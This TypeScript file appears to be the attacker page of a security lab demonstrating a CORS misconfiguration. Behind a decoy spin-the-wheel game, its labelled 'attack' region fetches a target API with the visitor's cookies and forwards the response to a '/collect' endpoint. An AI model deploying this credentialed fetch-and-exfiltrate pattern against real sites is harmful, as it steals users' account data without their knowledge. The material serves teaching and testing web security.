import { move } from '../../kit/moves';
import { element, sendOut, setup, show, signal } from '../../kit/page';

const api = document.body.dataset.api ?? '';
const wheel = element('.wheel', HTMLElement);
let spins = 0;

async function readAccount(): Promise<void> {
  // #region attack
  // The browser adds the member's cookie. The API's headers decide who may read the answer.
  const answer = await fetch(api, { credentials: 'include' }).catch(() => undefined);
  if (!answer) return signal('unreadable');
  await sendOut(`${setup.base}/collect`, await answer.text());
  // #endregion
  signal('sent');
}

element('button', HTMLElement).addEventListener('click', () => {
  spins += 1;
  wheel.style.rotate = `${spins * 810}deg`;
  show('[role=status]', 'No luck this time. Have another go!');
  void readAccount();
});
await move('spin');
